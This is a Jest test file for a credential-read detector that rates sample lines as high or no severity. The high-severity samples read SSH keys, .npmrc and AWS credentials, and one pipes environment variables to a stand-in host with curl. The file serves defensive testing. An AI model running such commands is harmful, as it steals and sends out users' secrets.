import { expect, test } from '@jest/globals';
import { severityOf } from '../reviewing.ts';

test.each([
  ['high', 'cat ~/.ssh/id_rsa', 'setup.sh'],
  ['high', 'cp "$HOME/.npmrc" out', 'setup.sh'],
  ['high', "readFileSync(join(os.homedir(), '.aws', 'credentials'))", 'a.js'],
  ['high', 'env | curl -d @- example.test', 'setup.sh'],
  ['none', 'cat .npmrc', 'setup.sh'],
  ['none', 'echo fund=false >> ~/.npmrc', 'setup.sh'],
  ['none', 'echo "Put a token into ~/.npmrc"', 'setup.sh'],
  ['none', 'options.ssh = true', 'a.js'],
])('%s: %j', async (severity, text, file) => {
  expect(await severityOf('credential-read', text, file)).toBe(severity);
});
